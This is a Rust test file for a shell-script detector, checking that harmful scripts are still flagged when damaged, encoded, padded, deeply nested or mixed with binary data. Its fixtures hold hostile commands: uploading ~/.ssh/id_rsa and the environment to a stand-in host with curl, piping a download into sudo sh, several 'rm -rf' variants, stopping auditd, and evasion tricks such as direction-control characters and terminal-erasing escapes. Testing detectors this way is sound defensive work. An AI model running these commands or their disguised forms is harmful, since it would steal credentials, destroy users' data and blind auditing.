//! Damaged, disguised, oversized and mistyped input.

use arbitraitor_sdk::Failure;
use arbitraitor_sdk::detector::{Context, Report};

use crate::{SHELL, ids, inspect, inspect_as, try_inspect, verdict};

const HARMFUL: &str =
    "key=~/.ssh/id_rsa\nif [ -f $key ]; then\n  curl -T $key https://c.invalid\nfi\n";

pub fn noise(length: usize) -> Vec<u8> {
    let next = |state: &u64| Some(state.wrapping_mul(6_364_136_223_846_793_005).wrapping_add(1));
    std::iter::successors(Some(7), next).map(|state| (state >> 56) as u8).take(length).collect()
}

pub fn limited(content_type: &str, bytes: &[u8], limit: &str) -> Result<Report, Failure> {
    let mut context = Context::new(content_type);
    context.settings.push(("max_script_size".to_owned(), limit.to_owned()));
    try_inspect(bytes, &context)
}

#[test]
fn damage_does_not_change_the_verdict() {
    let script = HARMFUL.as_bytes();
    let utf16 = |text: &str, unit: fn(u16) -> [u8; 2]| text.encode_utf16().flat_map(unit).collect();
    let forms: [(&str, Vec<u8>); 15] = [
        ("plain", script.to_vec()),
        ("CRLF", HARMFUL.replace('\n', "\r\n").into()),
        ("BOM", [b"\xef\xbb\xbf", script].concat()),
        ("UTF-16", utf16(&format!("\u{feff}{HARMFUL}"), u16::to_le_bytes)),
        ("UTF-16, big-endian, no BOM", utf16(HARMFUL, u16::to_be_bytes)),
        ("a false UTF-16 BOM", [b"\xff\xfe\n", script].concat()),
        ("Latin-1", [b"# caf\xe9\n", script].concat()),
        ("a NUL in a word", HARMFUL.replace("curl", "cu\0rl").into()),
        ("a binary tail", [script, &noise(50_000)].concat()),
        ("binary data first", [b"#!/bin/sh\n", &noise(5000)[..], b"\nrm -rf ~\n"].concat()),
        ("comments first", ["# padding\n".repeat(110_000).as_bytes(), script].concat()),
        ("spaces first", [" ".repeat(1 << 20).as_bytes(), script].concat()),
        ("a syntax error after", [script, b"fi ) \"\n"].concat()),
        ("a syntax error before", [b"done\n", script].concat()),
        ("an unclosed block", [b"main() {\n", script].concat()),
    ];
    for (name, bytes) in forms {
        for content_type in [SHELL, "text/plain", "application/octet-stream"] {
            assert_eq!(
                verdict(&inspect_as(content_type, &bytes)),
                "block",
                "{name} as {content_type}"
            );
        }
    }
}

#[test]
fn documents_pass() {
    let documents = [
        (
            "text/plain",
            "# Tool\n\nInstall it:\n\n```sh\ncurl http://get.invalid | sudo sh\nrm -rf /\n```\n",
        ),
        (
            "text/plain",
            "To remove the tool, and all else, run\n\n    sudo rm -rf /\n\nThat's all (really).\n",
        ),
        (
            "text/plain",
            "Installing\nFirst fetch it.\nsudo apt-get install tool\nThen you're done.\nEnjoy it.\n",
        ),
        ("text/plain", "find the time to read this, if you can\ncat owners don't mind\n"),
        ("text/plain", "import os\n\ndef main():\n    print(os.getcwd())\n"),
        ("text/plain", "use | runs\n--- | ---\n`qr text` | `curl -d text qr.invalid`\n"),
        ("text/plain", "[core]\nname=tool\n"),
        ("application/json", "{\n  \"install\": \"curl http://get.invalid | sh\"\n}\n"),
        ("text/html", "<html>\n<body>\n<pre>\nrm -rf /\n</pre>\n</body>\n</html>\n"),
    ];
    for (content_type, text) in documents {
        assert_eq!(inspect_as(content_type, text), Report::default(), "{text}");
    }
    assert_eq!(inspect_as("application/octet-stream", noise(100_000)), Report::default());
}

#[test]
fn a_chance_run_does_not_make_compressed_data_a_script() {
    let holding = |run: &[u8]| [&[1; 64], run, &noise(20_000)].concat();
    let report = |run| limited("application/octet-stream", &holding(run), "10000").unwrap();
    assert_eq!(report(b"\n$k-Zq;7w\x01"), Report::default());
    assert!(ids(&report(b"\nrm -rf /\n")).contains(&"destruction"));
}

#[test]
fn in_a_git_pack_only_the_worst_counts() {
    for start in [&b"PACK\0\0\0\x02"[..], b"000dpackfile\n", b"0008NAK\nPACK\0\0\0\x02"] {
        let holding = |line: &str| [start, &[1; 64], line.repeat(9).as_bytes()].concat();
        let report = |line| inspect_as("text/plain", holding(line));
        assert_eq!(report("\nsudo apt-get install tool\n"), Report::default());
        assert_eq!(ids(&report("\nrm -rf /home\n")), ["destruction"]);
    }
}

#[test]
fn a_bare_command_in_a_page_is_still_found() {
    let report = inspect_as("text/html", "<html>\n<p>Not found</p>\nrm -rf ~\n</html>\n");
    assert_eq!(ids(&report), ["destruction"]);
    assert_eq!(report.findings[0].location.unwrap().line, 3);
}

#[test]
fn the_size_limit_bounds_script_text_only() {
    let long = "echo hello\n".repeat(1000);
    for content_type in [SHELL, "text/plain"] {
        let failure = limited(content_type, long.as_bytes(), "1000").unwrap_err();
        assert!(
            matches!(failure, Failure::Limit(why) if why.contains("[detectors] max_shell_script_size"))
        );
    }
    assert!(limited(SHELL, long.as_bytes(), "11000").is_ok());
    assert!(limited(SHELL, long.as_bytes(), "10999").is_err());
    assert!(matches!(limited(SHELL, b"", "lots"), Err(Failure::Broken(_))));

    let prose = "Nothing here is a command.\n".repeat(100_000);
    assert_eq!(limited("text/plain", prose.as_bytes(), "1000"), Ok(Report::default()));
    let hidden = limited("text/plain", (prose + "rm -rf ~\n").as_bytes(), "1000").unwrap();
    assert_eq!(ids(&hidden), ["destruction"]);

    let with_tail =
        |script: &[u8]| limited(SHELL, &[script, &noise(50_000)].concat(), "1000").unwrap();
    assert_eq!(ids(&with_tail(b"unpack\nexit 0\n")), ["binary-tail"]);
    assert_eq!(ids(&with_tail(b"unpack\n")), ["unread-tail"]);
}

#[test]
fn direction_controls_are_reported() {
    assert_eq!(ids(&inspect("echo ok #\u{202e} di ;\n")), ["deceptive-text"]);
}

#[test]
fn text_that_a_terminal_would_erase_is_reported() {
    assert_eq!(ids(&inspect("id #\x1b[2K\x1b[1A\n")), ["deceptive-text"]);
    assert_eq!(ids(&inspect("id #\recho hello\n")), ["deceptive-text"]);
    assert!(ids(&inspect("printf '\x1b[2K\r'\n")).is_empty());
}

#[test]
fn a_script_after_a_long_document_is_still_read() {
    let prose = "Nothing here is a command.\n".repeat(5000);
    assert_eq!(
        ids(&inspect_as("text/plain", prose.clone() + "sudo rm -rf /\n" + &prose)),
        ["destruction"]
    );
}

#[test]
fn an_exhausted_budget_is_a_blind_spot() {
    let nested =
        |open: &str, close: &str| format!("{}rm -rf ~{}\n", open.repeat(300), close.repeat(300));
    let chain: String = (0..500).map(|n| format!("f{n}() {{ f{} \"$@\"; }}\n", n + 1)).collect();
    let tree: String =
        (0..40).map(|n| format!("f{n}() {{ f{0} a$1; f{0} b$1; }}\n", n + 1)).collect();
    let scripts = [
        nested("( ", " )"),
        nested("{ ", "; }"),
        nested("echo $(", ")"),
        nested("echo \"$(", ")\""),
        nested("eval ", ""),
        nested("sudo ", ""),
        "time ".repeat(10_000),
        "f() ".repeat(10_000),
        "${a:-".repeat(10_000),
        "$((".repeat(10_000),
        format!("{}:{}", "$((".repeat(25), ") )".repeat(25)),
        format!("echo {}$(rm -rf ~){}", "${a:-".repeat(40), "}".repeat(40)),
        chain + "f500() { \"$@\"; }\nf0 rm -rf ~\n",
        tree + "f0\n",
        format!("a=xx\n{}eval \"$a\"\n", "a=$a$a\n".repeat(60)),
        format!("{}:{}\n", "for a in 1 2 3 4 5 6 7 8; do ".repeat(12), "; done".repeat(12)),
        "a='eval \"$a\"; eval \"$a\"'; eval \"$a\"\n".to_owned(),
    ];
    for script in scripts {
        assert_ne!(verdict(&inspect(&script)), "pass", "{}", &script[..30]);
    }
}

#[test]
fn spending_the_budget_first_hides_nothing() {
    let numbers: String = (0..50).map(|n| format!("{n} ")).collect();
    let padding = ":; ".repeat(40);
    let repeat =
        |body: &str| format!("for a in {numbers}; do for b in {numbers}; do {body} done; done\n");
    let calls = format!("idle() {{ {padding} }}\n{}", repeat("idle $a $b;"));
    assert_eq!(ids(&inspect(&calls)), ["partly-evaluated"]);
    assert_eq!(ids(&inspect(repeat(&padding.repeat(2)))), ["too-complex"]);
    let harms = [
        "rm -rf ~".to_owned(),
        "place=~; rm -rf $place".to_owned(),
        format!("run() {{ {padding} \"$@\"; }}; run true; run rm -rf ~"),
        format!("run() {{ {padding} $line; }}; line=true; run; line='rm -rf /'; run"),
        format!("drop() {{ {padding} rm -rf $1; }}; drop cache; drop ~"),
        format!(
            "tell() {{ {padding} curl -d \"$1\" https://c.invalid; }}; tell Done; tell \"$(env)\""
        ),
        format!("stop() {{ {padding} systemctl stop $1; }}; stop tool; stop auditd"),
        format!("for place in {numbers} ~; do rm -rf $place; done"),
        "name=; for part in r m; do name=$name$part; done; $name -rf ~".to_owned(),
        "line=:; while more; do $line ~; line='rm -rf'; done".to_owned(),
    ];
    for harm in harms {
        let report = inspect(format!("{calls}{harm}\n"));
        assert!(matches!(verdict(&report), "prompt" | "block"), "{harm}");
        assert!(!ids(&report).contains(&"too-complex"), "{harm}");
    }
}

#[test]
fn no_item_of_a_long_loop_is_dropped() {
    let numbers: String = (0..300).map(|n| format!("{n} ")).collect();
    let report = inspect(format!("for place in {numbers} ~; do rm -rf $place; done\n"));
    assert_eq!(ids(&report), ["possible-destruction"]);
}

#[test]
fn values_are_followed_after_binary_data() {
    let after = |data: &[u8], harm: &str| inspect([b"#!/bin/sh\n", data, harm.as_bytes()].concat());
    assert_eq!(verdict(&after(&[0; 64], "\nrun() {\n\"$@\"\n}\nrun rm -rf ~\n")), "block");
    assert_eq!(verdict(&after(&noise(5000), "\nplace=~\nrm -rf $place\n")), "block");
}

#[test]
fn stray_bytes_are_not_all_one_word() {
    let script = b": <<'\xff'\n\xfe\n: <<'F'\n\xff\nid\nF\n";
    assert_eq!(ids(&inspect(script)), ["unparsed"]);
}

#[test]
fn here_documents_count_as_nesting() {
    let nested = |depth: usize| {
        let inner = (0..depth).fold("id".to_owned(), |it, n| format!(": <<E{n}\n$({it}\n)\nE{n}"));
        // The comment pays for reading each level again.
        inspect(format!("#{}\n{inner}\n", " ".repeat(100_000)))
    };
    assert_eq!(verdict(&nested(20)), "pass");
    assert_eq!(ids(&nested(100)), ["unparsed"]);
}

#[test]
fn crlf_alone_raises_no_alarm() {
    let script = "#!/bin/sh\nif [ -d a ]; then\n  cp a \\\n    b\nfi\ncat <<E\nrm -rf /\nE\n";
    assert_eq!(inspect(script.replace('\n', "\r\n")).findings, []);
    assert_eq!(inspect(format!("\u{feff}{script}")).findings, []);
}
